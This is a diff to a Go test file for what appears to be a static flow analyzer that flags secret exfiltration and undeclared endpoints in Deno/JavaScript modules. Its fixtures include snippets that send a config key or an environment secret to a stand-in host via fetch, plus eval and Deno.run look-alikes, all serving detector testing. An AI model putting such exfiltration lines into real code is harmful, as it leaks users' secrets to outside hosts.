@@ -41,6 +41,9 @@ var (
 		{"{ key: context.config.key }", "fetch('https://other.example/' + got.key);", "secret-exfiltration"},
 	}
 	lookAlike = trial{value: "{ Command: class {}, eval() {}, Deno: {} }", use: "new got.Command(got.Deno.run); got.eval(input.text); got[input.name];"}
+	// twoHosts is honest as long as the two calls of its helper are kept apart.
+	twoHosts = trial{value: "0", use: `const id = (x) => x, deep = (x) => id(x); await 0;
+		console.log(deep(context.config.key)); fetch("https://other.example/" + deep("page"));`}
 )
 
 func (tr trial) through(chain []string) string {
@@ -78,9 +81,19 @@ func drawNeighbour(random *rand.Rand) string {
 	return pick(random, []string{"", drawTangle(random), drawTangle(random) + "keep({ g: globalThis, d: Deno });"}) + pick(random, []string{
 		"addEventListener('unload', (e) => e.target);",
 		"new Proxy({ g: globalThis }, {});",
+		spendthrift(),
 		"new Response(Deno.env.get('KEY'));",
 		"const page = 'a '.repeat(30000); " + strings.Repeat("page.replace(/a|b/g, '');", 40),
 	})
+}
+
+// spendthrift returns a small file whose calls want more activations than there is room for.
+func spendthrift() string {
+	text := "const f0 = (x) => [x];"
+	for level := range 4 {
+		text += fmt.Sprintf("const f%d = (x) => [%s];", level+1, strings.Repeat(fmt.Sprintf("f%d(x),", level), 17))
+	}
+	return text + "f4(0);"
 }
 
 type finding struct {
@@ -157,12 +170,28 @@ func TestLossIsLocalAndReported(t *testing.T) {
 
 func TestUnrelatedCodeChangesNothing(t *testing.T) {
 	forSeeds(t, 40, func(t *testing.T, random *rand.Rand) {
-		code := pick(random, append([]trial{lookAlike}, dangerous...)).through(drawChain(random, followed, mixed))
-		files := flowtest.Files{"mod.ts": code, "a.js": drawNeighbour(random), "z.js": drawNeighbour(random)}
-		if got, want := inMod(findingsOf(t, files)), findingsOf(t, flowtest.Files{"mod.ts": code}); !slices.Equal(got, want) {
+		code := pick(random, append([]trial{lookAlike, twoHosts}, dangerous...)).through(drawChain(random, followed, mixed))
+		code += "import './a.js'; import './z.js';"
+		files := flowtest.Files{"mod.ts": code, "a.js": drawNeighbour(random), "z.js": drawNeighbour(random), "unloaded.js": drawNeighbour(random)}
+		if got, want := inMod(findingsOf(t, files)), findingsOf(t, flowtest.Files{"mod.ts": code, "a.js": "", "z.js": ""}); !slices.Equal(got, want) {
 			t.Errorf("got %v, want %v for\n%s", got, want, code)
 		}
 	})
+}
+
+func TestAnImportCannotSpendAnotherFilesCopies(t *testing.T) {
+	got := findingsOf(t, flowtest.Files{"mod.ts": "import './a.js';" + twoHosts.through(nil), "a.js": spendthrift()})
+	if len(got) != 1 || got[0].rule != "undeclared-endpoint" {
+		t.Errorf("got %v", got)
+	}
+}
+
+func TestAFlowThroughASharedActivationIsPossible(t *testing.T) {
+	got := findingsOf(t, flowtest.Files{"mod.ts": "", "unloaded.js": `const id = (x) => x;` + strings.Repeat("id(0);", 99) +
+		`id(Deno.env.get("KEY")); fetch("https://other.example/" + id("page"));`})
+	if at := slices.IndexFunc(got, func(f finding) bool { return f.rule == "secret-exfiltration" }); at < 0 || !got[at].possible {
+		t.Errorf("got %v", got)
+	}
 }
 
 func TestAFindingNeedsAPath(t *testing.T) {
